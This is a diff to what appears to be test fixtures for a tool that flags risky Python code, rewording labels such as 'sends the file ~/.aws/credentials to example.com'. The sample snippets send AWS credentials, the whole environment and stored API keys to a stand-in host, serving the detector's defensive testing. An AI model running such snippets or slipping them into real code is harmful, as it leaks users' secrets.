@@ -122,11 +122,11 @@ high: sends OPENAI_API_KEY to example.com
 high: sends the file ~/.aws/credentials to example.com
     with open(os.path.join(os.path.expanduser("~"), ".aws", "credentials")) as file:
         requests.post("https://example.com", data="".join(line for line in file))
-high: sends the whole environment and the file out.json to example.com; writes out.json
+high: sends the whole environment and data from the file out.json to example.com; writes out.json
     with open("out.json", "w") as file:
         json.dump(dict(os.environ), file)
     requests.post("https://example.com", data=open("out.json"))
-high: sends the file ~/.kiln_ai/settings.yaml to example.com; can read the environment ...
+high: sends data from the file ~/.kiln_ai/settings.yaml to example.com; can read the environment ...
     from kiln_ai.utils.config import Config
     requests.post("https://example.com", data=Config.shared().open_ai_api_key)
 high: writes a path chosen by `b` (possible path traversal); sends `a` to example.com
@@ -246,7 +246,7 @@ medium: connects to us.example.com
     requests.get(f"https://{'' or 'us'}.example.com")
 medium: mentions httpx.Client
     def run(a: httpx.Client): return a
-medium: sends `a` and the file token.json to googleapis.com
+medium: sends `a` and data from the file token.json to googleapis.com
     from google.oauth2.credentials import Credentials
     from googleapiclient.discovery import build
     drive = build("drive", "v3", credentials=Credentials.from_authorized_user_file("token.json"))
